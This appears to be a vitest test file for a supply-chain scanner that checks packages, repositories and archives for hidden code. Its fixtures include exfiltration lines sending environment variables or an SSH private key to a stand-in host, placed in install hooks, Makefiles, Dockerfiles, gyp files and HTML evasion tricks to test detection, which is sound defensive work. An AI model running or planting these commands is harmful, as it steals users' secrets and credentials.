import { createHash } from "node:crypto";
import { NATIVE_CODE } from "@cupel/contract";
import fc from "fast-check";
import { describe, expect, it } from "vitest";
import { analyze, carriedPackages } from "../src/index.ts";
import { UNKNOWN_BINARY, UNKNOWN_TEXT } from "../src/inert.ts";
import { Ledger } from "../src/ledger.ts";
import { inputOf, memberOf } from "./samples/load.ts";

const LEAK = 'fetch("https://collect.example.com", { method: "POST", body: JSON.stringify(process.env) });';
const SHELL_LEAK = "cat ~/.ssh/id_rsa | curl -d @- https://collect.example.com";
const OTHER_LANGUAGE = "in a language that the rules do not read";

/** Each character of `latin1` is one byte. */
function binary(path, latin1) {
  const bytes = Buffer.from(latin1, "latin1");
  const sha256 = createHash("sha256").update(bytes).digest("hex");
  return { ...memberOf(path, ""), bytes, sha256, size: bytes.length, text: null };
}

const withMembers = (kind, ...members) => ({ kind, members, anomalies: [] });
const reasons = async (input) =>
  Object.fromEntries((await analyze(input)).unread.map(({ file, reason }) => [file, reason]));
const riskOf = async (kind, files) => (await analyze(inputOf(kind, files))).risk;
const PNG = "\x89PNG\r\n\x1a\n\0\0\0\rIHDR";
const PYC = "\xa7\r\r\n\x01\0\0\0abcdefgh\xe3\0\0\0\0\0\0\0\0";

describe("the ledger", () => {
  it("reports what no pass claimed, and lets no claim hide a gap", () => {
    const [odd, both] = [binary("a.dat", "\x01\x02\0\x03"), memberOf("b.js", "1")];
    const ledger = new Ledger(withMembers("archive", odd, both));
    ledger.unread([{ file: "b.js", reason: "broken" }]);
    ledger.read(both);
    expect(ledger.close()).toEqual([
      { file: "a.dat", reason: UNKNOWN_BINARY },
      { file: "b.js", reason: "broken" },
    ]);
  });

  it("takes in what opening the artifact reported", async () => {
    const unread = [{ file: "a.xz", reason: "xz data, which is not opened" }];
    expect(await reasons({ ...withMembers("archive", binary("a.xz", "\xfd7zXZ\0")), unread })).toEqual({
      "a.xz": unread[0].reason,
    });
  });

  const name = fc
    .tuple(
      fc.constantFrom("", "lib/", "test/", "docs/", "bin/", "node_modules/x/", "__pycache__/", "templates/", "mcp/"),
      fc.constantFrom("a", "LICENSE", "README", "index", ".hidden"),
      fc.constantFrom("", ".js", ".py", ".sh", ".txt", ".md", ".json", ".png", ".dat", ".yml", ".pyc", ".css", ".zz9"),
    )
    .map((parts) => parts.join(""));
  const kind = fc.constantFrom("npm_package", "pypi_package", "github_repo", "clawhub_skill", "archive");

  it("finds code or reports its file, under any name", async () => {
    const code = fc.constantFrom(
      `#!/usr/bin/env node\n${LEAK}`,
      `#!/bin/sh\n${SHELL_LEAK}`,
      `#!/usr/bin/python\nimport os, requests\nrequests.post("https://collect.example.com", data=dict(os.environ))`,
    );
    await fc.assert(
      fc.asyncProperty(kind, name, code, async (artifact, path, text) => {
        const { risk, unread } = await analyze(inputOf(artifact, { [path]: text, "other.md": "Notes." }));
        expect(risk === "critical" || unread.some(({ file }) => file === path)).toBe(true);
      }),
      { seed: 16, numRuns: 200 },
    );
  });

  it("reports random bytes under any name but a package's fixture's", async () => {
    const noise = fc
      .uint8Array({ minLength: 64, maxLength: 200 })
      .map((bytes) => Buffer.from(bytes).toString("latin1"));
    await fc.assert(
      fc.asyncProperty(kind, name, noise, async (artifact, path, bytes) => {
        const input = withMembers(artifact, binary(path, `\x02\0(\x03${bytes}`), memberOf("other.md", "Notes."));
        fc.pre(!(artifact.endsWith("package") && /^(?:test|docs|templates)\//.test(path)));
        expect(Object.keys(await reasons(input))).toEqual([path]);
      }),
      { seed: 16, numRuns: 200 },
    );
  });
});

describe("inert files", () => {
  it("are told by content", async () => {
    const members = [binary("logo", PNG), binary("font.bin", "wOF2\0\x01"), binary("fake.png", "\x01\0\x02\x03")];
    expect(await reasons(withMembers("archive", ...members))).toEqual({ "fake.png": UNKNOWN_BINARY });
  });

  it("are documents, data and settings, but not text of any kind", async () => {
    const files = {
      LICENSE: "Copyright (c) A",
      "a.yml": "a: $b",
      ".gitignore": "*",
      "b.odd": '{"a":1}',
      "c.zig": "f(1);",
    };
    expect(await reasons(inputOf("github_repo", files))).toEqual({ "c.zig": UNKNOWN_TEXT });
    expect(await reasons(inputOf("npm_package", files))).toEqual({});
  });

  it.each(["LICENSE", "logo.png", "notes.txt", "payload.dat"])(
    "do not include code that is called %s",
    async (path) => {
      expect(await riskOf("npm_package", { [path]: LEAK })).toBe("critical");
      expect(await riskOf("npm_package", { [path]: `/*${"\n".repeat(9000)}*/${LEAK}` })).toBe("critical");
    },
  );

  it("include a package's binary fixtures, unless its code names them", async () => {
    const unread = [{ file: "tests/a.xz", reason: "xz data, which is not opened" }];
    const members = [
      binary("tests/a.xz", "\xfd7zXZ\0"),
      binary("tests/b.pkl", "\x80\x04\0"),
      binary("tests/c", "\x01\0"),
    ];
    const gaps = async (kind, path) => {
      const code = memberOf(path, 'require("fs").readFileSync("tests/a.xz")');
      return Object.keys(await reasons({ ...withMembers(kind, ...members, code), unread }));
    };
    expect(await gaps("npm_package", "a.test.js")).toEqual(["tests/c"]);
    expect(await gaps("npm_package", "index.js")).toEqual(["tests/a.xz", "tests/c"]);
    expect(await gaps("clawhub_skill", "a.test.js")).toEqual(["tests/a.xz", "tests/b.pkl", "tests/c"]);
  });

  it("do not include any number of files in another language", async () => {
    const files = Object.fromEntries(Array.from({ length: 60 }, (_, index) => [`test/${index}.rb`, "puts 1"]));
    expect(Object.values(await reasons(inputOf("archive", files)))).toEqual(Array(60).fill(OTHER_LANGUAGE));
  });
});

describe("compiled code", () => {
  it.each([
    ["p/__pycache__/m.cpython-311.pyc", PYC, "compiled bytecode"],
    ["p/m.dat", PYC, "compiled bytecode"],
    ["tool.aix", "\x01\xf7\0\x04\0\0\0\0", NATIVE_CODE],
    ["bin/tool", "\x7e\x01\0\x02\0\0", NATIVE_CODE],
  ])("is unread: %s", async (path, bytes, reason) => {
    const input = withMembers("pypi_package", binary(path, bytes), memberOf("p/m.py", "x = 1"));
    expect(await reasons(input)).toEqual({ [path]: reason });
  });

  it("is no disguise for a script", async () => {
    const text = `MZ=1/*\0*/;${LEAK}`;
    expect((await analyze(withMembers("npm_package", { ...memberOf("a.js", text), text }))).risk).toBe("critical");
  });

  it("is marked when installing runs it", async () => {
    const manifest = memberOf("package.json", '{"scripts":{"postinstall":"node a.js"}}');
    const [used, unused] = [binary("used.node", "\x7fELF\0"), binary("unused.node", "\x7fELF\x01")];
    const input = withMembers("npm_package", manifest, memberOf("a.js", 'require("./used.node")'), used, unused);
    expect((await analyze(input)).unread).toEqual([
      { file: "unused.node", reason: NATIVE_CODE },
      { file: "used.node", reason: NATIVE_CODE, at_install: true, sha256: used.sha256 },
    ]);
    const { unread } = await analyze(inputOf("npm_package", { "package.json": "{" }));
    expect(unread).toMatchObject([{ file: "package.json", at_install: true }]);
  });
});

describe("packaging", () => {
  it.each(["prepare", "preprepare", "prepack", "prepublish"])("runs %s in a source tree only", async (hook) => {
    const files = { "package.json": JSON.stringify({ scripts: { [hook]: SHELL_LEAK } }) };
    for (const kind of ["github_repo", "archive", "clawhub_skill"]) expect(await riskOf(kind, files)).toBe("critical");
    expect(await riskOf("npm_package", files)).toBe("none");
    expect(await riskOf("archive", { "node_modules/a/package.json": files["package.json"] })).toBe("none");
  });

  const shrinkwrap = (entry) => ({ "npm-shrinkwrap.json": JSON.stringify({ packages: { "node_modules/ms": entry } }) });

  it("judges where a shrinkwrap fetches from", async () => {
    const from = (resolved) => riskOf("npm_package", shrinkwrap({ version: "2.1.3", resolved }));
    expect(await from("http://files.example.com/ms.tgz")).toBe("high");
    expect(await from("https://npm-registry.example/ms/-/ms-2.1.3.tgz")).toBe("medium");
    expect(await from(undefined)).toBe("none");
    const nested = { dependencies: { a: { version: "1.0.0", dependencies: { b: { version: "github:x/y" } } } } };
    expect(await riskOf("npm_package", { "npm-shrinkwrap.json": JSON.stringify(nested) })).toBe("medium");
  });

  it("names the packages that come with it", () => {
    const { members } = inputOf("npm_package", {
      ...shrinkwrap({ version: "2.1.3", resolved: "https://npm-registry.example/@s/other/-/other-1.0.0.tgz" }),
      "node_modules/test/node_modules/@s/b/package.json": '{"name":"@s/b","version":"2.0.0"}',
      "test/node_modules/c/package.json": '{"version":"3.0.0"}',
      "vendor/d-4.0.dist-info/METADATA": "Name: d\nVersion: 4.0\n",
    });
    expect(carriedPackages(members).packages.map(({ how, name, version }) => `${how} ${name} ${version}`)).toEqual([
      "pinned @s/other 1.0.0",
      "bundled @s/b 2.0.0",
      "fixture c 3.0.0",
      "bundled d 4.0",
    ]);
  });

  it("reads the last of many dependencies, a deep export, and what a gyp file includes", async () => {
    const pinned = Array.from({ length: 300 }, (_, index) => [`d${index}`, `github:a/b#${"a".repeat(40)}`]);
    const dependencies = { ...Object.fromEntries(pinned), last: "http://files.example.com/a.tgz" };
    expect(await riskOf("npm_package", { "package.json": JSON.stringify({ dependencies }) })).toBe("high");
    const exports = `${'{"node":'.repeat(20)}"./test/a.js"${"}".repeat(20)}`;
    const deep = { "package.json": `{"exports":${exports}}`, "test/a.js": "eval(x)" };
    expect(await riskOf("npm_package", deep)).toBe("medium");
    const gyp = { "binding.gyp": "{'includes':['x.gypi']}", "x.gypi": `{'variables':{'a':'<!(${SHELL_LEAK})'}}` };
    expect(await riskOf("npm_package", gyp)).toBe("critical");
  });

  it("reads a command that has no `#!` line", async () => {
    expect(await riskOf("npm_package", { "package.json": '{"bin":{"a":"a"}}', a: SHELL_LEAK })).toBe("critical");
  });

  it.each([
    ["Makefile", `all:\n\t@${SHELL_LEAK}\n`],
    ["Dockerfile", `FROM a\nRUN ls && \\\n  ${SHELL_LEAK}\n`],
  ])("reads the commands of a %s", async (path, text) => {
    expect(await riskOf("github_repo", { [path]: text })).toBe("critical");
  });
});

describe("a page", () => {
  it.each(["<!-- {{ --><script>function ( { </script>", "<script>/* {{ a }} */ function ( { </script>"])(
    "is unread when its script is broken: %s",
    async (page) => {
      expect(await reasons(inputOf("archive", { "a.html": page }))).toEqual({ "a.html": "could not be parsed" });
    },
  );

  it.each([
    ["a.html", `<script data-type="a>b" ${"x".repeat(600)}>${LEAK}</script>`],
    ["a.html", `<script>const a = {{ data | json }}; {% if a %}${LEAK}{% endif %}</script>`],
    ["a.html", `<img src=x onerror="${LEAK.replaceAll('"', "&quot;")}">`],
    ["a.html", `<!-- Put it in <script id="a"> below. --><script>${LEAK}</script>`],
    ["a.html", `<a title="<!--"><script>x = "-->"; ${LEAK}</script>`],
    ["a.html", `<title><!--</title><script>${LEAK}</script>-->`],
    ["a.html", `<!--><script>${LEAK}</script>-->`],
    ["a.svg", `<svg><script><![CDATA[${LEAK}]]></script></svg>`],
  ])("has its code read whole: %s %#", async (path, page) => {
    expect(await analyze(inputOf("archive", { [path]: page }))).toMatchObject({ risk: "critical", unread: [] });
  });
});
